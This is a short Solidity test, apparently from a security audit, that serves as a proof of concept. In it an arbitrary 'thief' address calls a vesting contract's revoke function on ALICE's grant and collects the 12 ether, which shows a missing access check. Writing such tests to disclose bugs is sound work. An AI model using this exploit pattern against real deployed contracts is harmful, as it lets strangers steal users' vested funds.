// SPDX-License-Identifier: UNLICENSED
pragma solidity ^0.8.20;

import "test/Fixture.sol";

contract ProofOfConcept is Fixture {
    function test_strangerTakesAGrant() public {
        address payable thief = payable(address(0xBAD));
        vm.prank(thief);
        vesting.revoke(ALICE, thief);
        require(thief.balance == 12 ether, "the thief got nothing");
    }
}
